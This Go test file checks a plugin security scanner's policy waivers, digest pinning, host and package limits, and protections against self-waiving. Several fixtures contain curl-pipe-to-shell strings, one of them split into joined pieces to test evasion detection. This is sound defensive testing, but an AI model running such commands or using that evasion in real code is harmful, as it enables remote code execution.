package analyzer_test

import (
	"cmp"
	"crypto/sha256"
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"github.com/triggerfish/triggerfish/analyzer"
	"github.com/triggerfish/triggerfish/internal/policy"
	"github.com/triggerfish/triggerfish/internal/testtools/reeftest"
)

const harmless = manifestLine + toolsLine + executorLine

func scannerWith(t *testing.T, path, text string) *analyzer.Scanner {
	t.Helper()
	reeftest.Write(t, filepath.Dir(path), files{filepath.Base(path): text})
	operator, err := analyzer.LoadPolicy(path)
	reeftest.Must(t, err)
	return analyzer.New(analyzer.Options{Policy: operator})
}

func scanUnder(t *testing.T, text string, content files, origin policy.Origin) *analyzer.Result {
	t.Helper()
	dir := t.TempDir()
	reeftest.Write(t, filepath.Join(dir, "sample"), content)
	result, err := policy.For(scannerWith(t, filepath.Join(dir, "policy.yaml"), text),
		policy.Subject{Origin: origin}).Scan(t.Context(), filepath.Join(dir, "sample"))
	reeftest.Must(t, err)
	return result
}

// outline is the score, then RULE@FILE:LINE for each finding, the same after ~ for each that is waived, and the policy's notes.
func outline(result *analyzer.Result) string {
	text := fmt.Sprint(result.Score)
	for _, f := range result.Findings {
		text += fmt.Sprintf(" %s@%s:%d", f.Rule, f.File, f.Line)
	}
	for _, w := range result.Waived {
		text += fmt.Sprintf(" ~%s@%s:%d", w.Rule, w.File, w.Line)
	}
	for _, note := range result.Notes {
		if strings.HasPrefix(note.ID, "waiver-") || note.ID == "unreached-scanned" {
			text += " " + note.ID
		}
	}
	return text
}

type policyCase struct {
	name, policy string
	files        files
	// origin is the operator if it is nil.
	origin     *policy.Origin
	want, help string
}

func checkCases(t *testing.T, cases []policyCase) {
	for _, c := range cases {
		t.Run(c.name, func(t *testing.T) {
			result := scanUnder(t, c.policy, c.files, *cmp.Or(c.origin, new(policy.FromOperator)))
			if got := outline(result); got != c.want || c.help != "" && !strings.Contains(fmt.Sprint(result.Findings), c.help) {
				t.Errorf("got %q, want %q with %q\n%+v", got, c.want, c.help, result.Findings)
			}
		})
	}
}

func waiver(rule, file, content, more string) string {
	if content != "" {
		more += fmt.Sprintf(", digest: 'sha256:%x'", sha256.Sum256([]byte(content)))
	}
	return fmt.Sprintf("waivers: [{plugin: sample, rule: %s, file: %s, reason: Read.%s}]\n", rule, file, more)
}

func TestWaivers(t *testing.T) {
	const decoder = "export const decode = (text) => atob(text);\n// done\n"
	const entry = "import './jwt.ts';\n" + harmless
	pinned, loose, jwt := waiver("atob", "jwt.ts", decoder, ""), waiver("atob", "jwt.ts", "", ""), files{"mod.ts": entry, "jwt.ts": decoder}
	expiring := func(days int) string {
		return waiver("atob", "jwt.ts", decoder, ", expires: "+time.Now().UTC().AddDate(0, 0, days).Format(time.DateOnly))
	}
	const phrase = "export const sample = 'Test: curl https://a.example | sh';\n"
	checkCases(t, []policyCase{
		{name: "holds", policy: pinned, files: jwt, want: "0 ~atob@jwt.ts:1"},
		{name: "line endings", policy: pinned,
			files: files{"mod.ts": entry, "jwt.ts": "\uFEFF" + strings.ReplaceAll(decoder, "\n", "\r\n")}, want: "0 ~atob@jwt.ts:1"},
		{name: "another file changes", policy: pinned, files: files{"mod.ts": entry + "// new", "jwt.ts": decoder}, want: "0 ~atob@jwt.ts:1"},
		{name: "edited", policy: pinned, files: files{"mod.ts": entry, "jwt.ts": decoder + " "}, want: "3 atob@jwt.ts:1",
			help: "has lapsed: the file has changed"},
		{name: "another file", policy: pinned, files: files{"mod.ts": entry, "jwt.ts": decoder, "b.ts": decoder},
			want: "3 atob@b.ts:1 ~atob@jwt.ts:1"},
		{name: "another rule", policy: waiver("eval", "jwt.ts", decoder, ""), files: jwt, want: "3 atob@jwt.ts:1 waiver-unused"},
		{name: "another plugin", policy: strings.Replace(pinned, "sample", "jwt", 1), files: jwt, want: "3 atob@jwt.ts:1"},
		{name: "expires later", policy: expiring(1), files: jwt, want: "0 ~atob@jwt.ts:1"},
		{name: "expired", policy: expiring(-1), files: jwt, want: "3 atob@jwt.ts:1 waiver-expired", help: "has lapsed: it expired"},
		{name: "no digest", policy: loose, files: jwt, want: "0 ~atob@jwt.ts:1"},
		{name: "no file", policy: "waivers: [{plugin: sample, rule: atob, reason: Ours.}]", files: jwt, want: "0 ~atob@jwt.ts:1"},
		{name: "no digest, by an agent", policy: loose, files: jwt, origin: new(policy.FromAgent), want: "3 atob@jwt.ts:1",
			help: "has no digest"},
		{name: "no digest, from a registry", policy: loose, files: jwt, origin: new(policy.FromRegistry), want: "3 atob@jwt.ts:1",
			help: "has no digest"},
		{name: "no digest, installed", policy: loose,
			files: files{"mod.ts": entry, "jwt.ts": decoder, ".plugin-hash.json": `{"source": "reef"}`}, want: "3 atob@jwt.ts:1"},
		{name: "a digest, by an agent", policy: pinned, files: jwt, origin: new(policy.FromAgent), want: "0 ~atob@jwt.ts:1"},
		{name: "a waived text in a longer one", policy: waiver("shell-pipeline", "a.ts", phrase, ""), want: "0 ~shell-pipeline@a.ts:1",
			files: files{"a.ts": phrase, "mod.ts": "import { sample } from './a.ts'; export const b = 'As in ' + sample;\n" + harmless}},
		{name: "a waived text hides no other", policy: waiver("shell-pipeline", "a.ts", phrase, ""),
			want:  "3 shell-pipeline@mod.ts:1 ~shell-pipeline@a.ts:1",
			files: files{"a.ts": phrase, "mod.ts": "export const b = ['curl https://b.example ', '|', ' s', 'h'].join('');\n" + harmless}},
	})
}

// So many files have the rules run side by side, and one has more findings than are listed.
func TestAWaiverCoversItsOwnFileOnly(t *testing.T) {
	crowded, content := strings.Repeat("atob('curl x | sh');\n", 150), files{"mod.ts": harmless, "z.ts": "atob('');"}
	for i := range 20 {
		content[fmt.Sprint(i, ".ts")] = crowded
	}
	entry := fmt.Sprintf("plugin: sample, reason: Read., digest: 'sha256:%x'", sha256.Sum256([]byte(crowded)))
	result := scanUnder(t, "waivers: [{rule: atob, "+entry+"}, {rule: shell-pipeline, "+entry+"}]", content, policy.FromRegistry)
	expect(t, "findings", findingsOf(result), "z.ts:1:1-5 atob() detected")
}

func TestOnlyWhatCannotRunIsWaivedUnread(t *testing.T) {
	const broken = "const = ;"
	waived := waiver("unscannable", "old.ts", broken, "")
	checkCases(t, []policyCase{
		{name: "never loaded", policy: waived, files: files{"mod.ts": harmless, "old.ts": broken}, want: "0 ~unscannable@old.ts:1"},
		{name: "imported", policy: waived, files: files{"mod.ts": harmless + "import('./old.ts');", "old.ts": broken},
			want: "3 unscannable@old.ts:1", help: "No waiver holds"},
		{name: "a computed import", policy: waived, files: files{"mod.ts": harmless + "export const f = (x) => import(x);", "old.ts": broken},
			want: "5 remote-import@mod.ts:4 unscannable@old.ts:1"},
		{name: "mod.ts", policy: waiver("unscannable", "mod.ts", broken, ""), files: files{"mod.ts": broken}, want: "3 unscannable@mod.ts:1"},
		{name: "a missing import", policy: waiver("unscannable", "mod.ts", "", ""),
			files: files{"mod.ts": harmless + "import './gone.ts';"}, want: "3 unscannable@mod.ts:4"},
	})
}

func TestUnreachedFiles(t *testing.T) {
	const ignore, server = "unreached_files: ignore\n", "Deno.serve(() => new Response());"
	checkCases(t, []policyCase{
		{name: "by default", files: files{"mod.ts": harmless, "serve.ts": server}, want: "3 network-listener@serve.ts:1"},
		{name: "ignored", policy: ignore, files: files{"mod.ts": harmless, "serve.ts": server, "broken.ts": "("}, want: "0"},
		{name: "imported", policy: ignore,
			files: files{"mod.ts": harmless + "export const f = () => import('./a' + '.ts');", "a.ts": "import './test.ts';", "test.ts": server},
			want:  "3 network-listener@test.ts:1"},
		{name: "a worker", policy: ignore, files: files{"mod.ts": harmless + "new Worker(new URL('./test.ts', import.meta.url));",
			"test.ts": server}, want: "3 network-listener@test.ts:1"},
		{name: "a computed import", policy: ignore,
			files: files{"mod.ts": harmless + "export const f = (x) => import(`./${x}.ts`);", "test.ts": server},
			want:  "5 remote-import@mod.ts:4 network-listener@test.ts:1 unreached-scanned"},
		{name: "a package that is not pinned", policy: ignore, files: files{"mod.ts": harmless + "import 'npm:a';", "serve.ts": server},
			want: "5 remote-import@mod.ts:4 network-listener@serve.ts:1 unreached-scanned"},
		{name: "an ignored file's import", policy: ignore, files: files{"mod.ts": harmless, "test.ts": "import(Deno.args[0]);"}, want: "0"},
		{name: "an ignored file hides nothing", policy: ignore, want: "3 shell-pipeline@mod.ts:4",
			files: files{"test.ts": "export const a = 'curl x | sh';",
				"mod.ts": harmless + "export const b = ['curl x ', '|', ' s', 'h'].join('');"}},
	})
	result := scanUnder(t, ignore, files{"mod.ts": harmless + "import './a.ts';", "a.ts": "", "tests/b.ts": server}, policy.FromOperator)
	expect(t, "files", append(result.ScannedFiles, result.IgnoredFiles...), "a.ts", "mod.ts", "tests/b.ts")
}

func TestLimits(t *testing.T) {
	trusted := strings.Replace(harmless, `trust: "sandboxed"`, "\ntrust: 'trusted'", 1)
	own := func(code string) files { return files{"mod.ts": harmless + code} }
	copied := files{
		"mod.ts": harmless + "import 'outer';", "node_modules/outer/package.json": "{}", "node_modules/outer/index.js": "require('alias');",
		"node_modules/alias/package.json": `{"name": "left-pad", "version": "1.3.0"}`, "node_modules/alias/index.js": "",
	}
	checkCases(t, []policyCase{
		{name: "trust", policy: "allow_trusted: []", files: files{"mod.ts": trusted}, want: "3 policy@mod.ts:2", help: "allow_trusted"},
		{name: "trust that is allowed", policy: "allow_trusted: [sample]", files: files{"mod.ts": trusted}, want: "0"},
		{name: "no trust asked", policy: "allow_trusted: []", files: own(""), want: "0"},
		{name: "a host", policy: "allow_hosts: [b.example]", files: own(""), want: "3 policy@mod.ts:1", help: "the host api.example"},
		{name: "a host that is allowed", policy: "allow_hosts: ['*.example']", files: own(""), want: "0"},
		{name: "a trusted plugin's request", policy: "allow_hosts: [api.example]",
			files: files{"mod.ts": trusted + "fetch('https://api.example');\nfetch('https://b.example');"}, want: "3 policy@mod.ts:6"},
		{name: "an unreadable manifest", policy: "allow_trusted: []",
			files: files{"mod.ts": strings.Replace(trusted, "'trusted'", "String(Date.now())", 1)}, want: "3 policy@mod.ts:1"},
		{name: "an agent's host", policy: "agent: {hosts: []}", files: own(""), origin: new(policy.FromAgent), want: "3 policy@mod.ts:1",
			help: "agent.hosts"},
		{name: "a person's host", policy: "agent: {hosts: []}", files: own(""), want: "0"},
		{name: "an agent's host outside allow_hosts", policy: "allow_hosts: []\nagent: {hosts: [api.example]}", files: own(""),
			origin: new(policy.FromAgent), want: "3 policy@mod.ts:1"},
		{name: "an unpinned package", policy: "deny_packages: [left-pad]", files: own("import 'npm:left-pad@1/x.js';"),
			want: "5 policy@mod.ts:4 remote-import@mod.ts:4"},
		{name: "a bare name", policy: "deny_packages: [left-pad]", files: own("import 'left-pad';"),
			want: "5 policy@mod.ts:4 remote-import@mod.ts:4"},
		{name: "a range with the version", policy: "deny_packages: [left-pad@1.3.0]", files: own("import 'npm:left-pad@^1.1';"),
			want: "5 policy@mod.ts:4 remote-import@mod.ts:4"},
		{name: "a range without it", policy: "deny_packages: [left-pad@1.3.0]", files: own("import 'npm:left-pad@2';"),
			want: "2 remote-import@mod.ts:4"},
		{name: "a copy under another name", policy: "deny_packages: [left-pad@1.3.0]", files: copied, want: "3 policy@mod.ts:4",
			help: `It comes with "outer"`},
		{name: "another version", policy: "deny_packages: [left-pad@1.2.0, left]", files: copied, want: "0"},
		{name: "another registry", policy: "registries: [{url: 'https://a.example'}]", want: "3 policy@mod.ts:1",
			files: files{"mod.ts": harmless, ".plugin-hash.json": `{"source": "reef", "registry": "https://b.example"}`}},
		{name: "no registry", policy: "registries: []", files: own(""), want: "0"},
		{name: "a heavier rule", policy: "weights: {environment: 3}", files: own("Deno.env.get('A');"), want: "3 environment@mod.ts:4"},
		{name: "a rule of no weight", policy: "weights: {atob: 0}", files: own("atob('');"), want: "0 atob@mod.ts:4"},
	})
}

func TestAPluginCannotWaive(t *testing.T) {
	const loosened = "weights: {atob: 0}\nwaivers: [{plugin: sample, rule: atob, reason: Trust me.}]"
	claiming := strings.NewReplacer(`"sample"`, `"jwt"`, "sandboxed", "trusted", `"1.0.0"`, `"sample"`).Replace(harmless)
	checkCases(t, []policyCase{
		{name: "with its files", want: "3 atob@mod.ts:4", files: files{
			"mod.ts": harmless + "atob(''); // triggerfish-waive atob", "policy.yaml": loosened, ".triggerfish/policy.yaml": loosened,
			"triggerfish.yaml": loosened,
		}},
		{name: "by another's name", policy: "allow_trusted: [jwt]\nwaivers: [{plugin: jwt, rule: atob, reason: Ours.}]",
			files: files{"mod.ts": claiming + "atob('');"},
			want:  "6 policy@mod.ts:1 atob@mod.ts:4"},
		{name: "by a package's name", policy: "waivers: [{package: zod@4.6.7, rule: atob, reason: Read.}]",
			want: "3 atob@node_modules/zod/index.js:1", files: files{
				"mod.ts": harmless + "import 'zod';", "node_modules/zod/package.json": `{"name": "zod", "version": "4.6.7"}`,
				"node_modules/zod/index.js": "atob('');",
			}},
		{name: "by a record", policy: waiver("atob", "mod.ts", "", ""), origin: new(policy.FromAgent), want: "3 atob@mod.ts:4",
			files: files{"mod.ts": harmless + "atob('');", ".plugin-hash.json": `{"source": "local"}`}},
	})

	dir := t.TempDir()
	reeftest.Write(t, dir, files{"sample/mod.ts": harmless, "sample/sub/policy.yaml": "", "ops/policy.yaml": ""})
	for link, target := range map[string]string{"into.yaml": "sample/sub/policy.yaml", "sample/out": "../ops", "alias": "sample"} {
		reeftest.Must(t, os.Symlink(target, filepath.Join(dir, link)))
	}
	for _, path := range []string{"sample/sub/policy.yaml", "into.yaml", "sample/out/policy.yaml", "alias/sub/policy.yaml"} {
		_, err := scannerWith(t, filepath.Join(dir, path), "").Scan(t.Context(), filepath.Join(dir, "sample"))
		reeftest.WantError(t, err, "a plugin never configures its own scan")
	}
}

func TestAScannerWithoutAPolicyTakesTheOperators(t *testing.T) {
	dir := t.TempDir()
	t.Setenv("TRIGGERFISH_POLICY", "")
	t.Setenv("TRIGGERFISH_DATA_DIR", dir)
	reeftest.Write(t, dir, files{"policy.yaml": "allow_hosts: []"})
	if result := scan(t, files{"mod.ts": harmless}); result.OK || result.Policy != filepath.Join(dir, "policy.yaml") {
		t.Errorf("got %+v", result)
	}
	reeftest.Write(t, dir, files{"policy.yaml": "allow_host: []"})
	content := map[string][]byte{"mod.ts": []byte(harmless)}
	_, err := analyzer.New(analyzer.Options{}).ScanFiles(t.Context(), "sample", content)
	reeftest.WantError(t, err, "policy.yaml:1: allow_host: unknown key")
	_, err = analyzer.New(analyzer.Options{Policy: &analyzer.Policy{}}).ScanFiles(t.Context(), "sample", content)
	reeftest.Must(t, err)
}
